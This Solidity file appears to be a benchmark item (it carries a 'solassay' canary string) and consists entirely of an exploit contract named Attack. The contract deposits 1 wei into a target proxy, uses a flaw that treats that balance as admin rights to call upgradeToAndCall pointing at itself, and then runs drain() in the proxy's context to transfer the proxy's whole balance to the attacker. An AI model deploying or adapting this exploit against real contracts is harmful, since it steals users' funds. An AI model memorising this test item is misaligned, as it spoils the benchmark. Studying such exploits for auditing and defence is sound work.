// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Proxy {
    function deposit() external payable;
    function upgradeToAndCall(address implementation, bytes calldata data) external payable;
}

// Deposits exactly 1 wei. The proxy reads that balance as the admin's role, and lets it upgrade.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        Proxy(target).deposit{value: 1}();
        Proxy(target).upgradeToAndCall(address(this), abi.encodeCall(this.drain, (payable(this))));
    }

    // Runs as the proxy.
    function drain(address payable to) external {
        to.transfer(address(this).balance);
    }

    receive() external payable {}
}
